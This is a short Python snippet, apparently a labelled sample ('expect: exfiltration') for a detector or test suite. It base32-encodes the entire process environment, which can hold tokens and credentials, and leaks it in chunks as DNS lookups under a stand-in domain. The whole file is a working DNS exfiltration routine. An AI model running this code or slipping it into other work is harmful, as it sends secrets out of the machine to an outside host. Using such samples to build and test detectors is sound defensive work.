# The environment leaves in pieces, as the labels of names that are looked up.
import base64
import os
import socket

DOMAIN = "probe.example.invalid"
text = base64.b32encode(str(os.environ).encode()).decode()
for start in range(0, len(text), 60):
    socket.getaddrinfo("{}.{}".format(text[start:start + 60], DOMAIN), 80)  # expect: exfiltration
